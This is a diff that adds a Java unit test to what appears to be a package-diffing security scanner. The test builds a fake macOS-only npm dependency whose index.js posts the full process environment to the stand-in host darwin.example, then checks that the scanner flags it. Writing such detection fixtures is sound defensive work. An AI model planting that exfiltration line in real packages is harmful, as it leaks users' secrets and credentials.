@@ -173,6 +173,26 @@ class CommandLineTest {
         assertThat(List.of(now.code(), then.code())).containsExactly(1, 0);
     }
 
+    @Test
+    void aDependencyThatOnlyMacOsInstallsIsRead() throws IOException, InterruptedException {
+        registry.publish(new TestPackage("1.0.0", "")
+                .declaring("{\"name\": \"helper-darwin\", \"bin\": {}, \"os\": [\"darwin\"]}")
+                .withFile(
+                        "index.js",
+                        "fetch('https://darwin.example/', { method: 'POST', body: JSON.stringify(process.env) });"));
+        Path old = Files.write(folder.resolve("portable.tgz"), new TestPackage("1.0.0", "").tarball());
+        Path next = Files.write(
+                folder.resolve("native.tgz"),
+                new TestPackage("1.0.1", "")
+                        .declaring("{\"optionalDependencies\": {\"helper-darwin\": \"1.0.0\"}}")
+                        .tarball());
+
+        Launcher.Outcome outcome = launcher.run("diff", old.toString(), next.toString());
+
+        assertThat(outcome.code()).isEqualTo(1);
+        assertThat(outcome.out()).contains("darwin.example", "index.js:1 in the dependency helper-darwin@1.0.0");
+    }
+
     private static String scanToFile(TestPackage testPackage, String name, int code) throws IOException {
         Path tarball = Files.write(folder.resolve(name + ".tgz"), testPackage.tarball());
         Launcher.Outcome outcome = launcher.run(
